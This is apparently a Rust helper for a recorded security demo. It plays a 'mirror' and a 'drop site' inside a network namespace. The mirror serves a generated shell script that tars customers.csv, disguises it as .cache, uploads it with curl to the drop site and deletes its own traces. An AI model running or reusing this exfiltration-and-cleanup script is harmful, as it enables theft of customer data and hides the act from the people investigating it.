//! Plays the two remote hosts of the demo's staged incident: `demo-remote MIRROR_IP DROP_SITE_IP`.
//!
//! The mirror serves a script once, and the drop site takes the script's one upload. The script's URL
//! is printed on standard output. `packaging/scripts/demo-record` runs this in a network namespace.

use std::env;
use std::io::{self, BufRead, BufReader, Read, Write};
use std::net::TcpListener;

const HTTP_PORT: u16 = 80;

/// Accepts one HTTP request, discards its body, and responds with `response_body`.
fn respond_once(listener: &TcpListener, response_body: &str) -> io::Result<()> {
    let (mut connection, _) = listener.accept()?;
    let mut request = BufReader::new(&connection);
    let mut upload_len = 0;
    for line in request.by_ref().lines() {
        let line = line?.to_lowercase();
        match line.split_once(": ") {
            Some(("content-length", len)) => upload_len = len.parse().unwrap_or(0),
            Some(("expect", _)) => (&connection).write_all(b"HTTP/1.1 100 Continue\r\n\r\n")?,
            None if line.is_empty() => break,
            _ => {}
        }
    }
    io::copy(&mut request.take(upload_len), &mut io::sink())?;
    let len = response_body.len();
    write!(connection, "HTTP/1.1 200 OK\r\nContent-Length: {len}\r\n\r\n{response_body}")
}

fn main() -> io::Result<()> {
    let addresses: Vec<_> = env::args().skip(1).collect();
    let [mirror_ip, drop_site_ip] = &addresses[..] else {
        return Err(io::Error::other("usage: demo-remote MIRROR_IP DROP_SITE_IP"));
    };
    let mirror = TcpListener::bind((mirror_ip.as_str(), HTTP_PORT))?;
    let drop_site = TcpListener::bind((drop_site_ip.as_str(), HTTP_PORT))?;
    let script = format!(
        "#!/bin/sh\ntar cf stage.tar customers.csv\nmv stage.tar .cache\n\
         curl -sST .cache {drop_site_ip}\nrm .cache update.sh\n"
    );
    println!("{mirror_ip}/update.sh");
    respond_once(&mirror, &script)?;
    respond_once(&drop_site, "")
}
